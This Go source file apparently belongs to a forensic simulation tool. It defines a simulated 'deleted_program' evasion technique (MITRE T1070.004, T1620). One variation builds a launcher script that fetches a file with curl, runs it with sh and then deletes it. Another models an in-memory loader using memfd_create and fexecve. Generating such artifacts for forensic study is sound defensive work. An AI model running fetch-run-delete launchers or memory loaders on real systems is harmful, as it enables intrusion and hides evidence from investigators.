package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

var deletedProgram = &Technique{
	Name: "deleted_program", Stage: stage.Evasion, ID: "T1070.004", AntiForensic: true,
	Twin: "An installer that is removed after use",
	Variations: []Variation{
		{Is: "run, then removed, leaving its output", Do: func(a *Act) {
			program, output := a.scratchPath(""), a.scratchPath(".out")
			a.install(program, sim.Program(a.Stream)).Wrote = ""
			text := program + ": connected to " + a.remote() + "\n"
			a.create(output, 0o644, a.launch(program+" > "+output), sim.Text(text))
			a.Host.Remove(program, a.run("rm -f "+program))
		}},
		{Is: "a launcher that fetches, runs and removes", Do: func(a *Act) {
			program := a.scratchPath("")
			a.launch(a.write(a.programPath(), 0o755, a.script("curl -fsS -o "+program+" "+a.url(), "sh "+program+" &", "rm -f "+program)).Values[0])
		}},
		{Is: "a loader that runs from memory", ID: "T1620", Do: func(a *Act) {
			at := a.launch(a.install(a.programPath(), a.client("memfd_create", "fexecve")).Values[0])
			a.Host.Syslog.Say(at, "kernel", "process '3' launched '/dev/fd/3' with NULL argv: empty string added")
		}},
	},
}
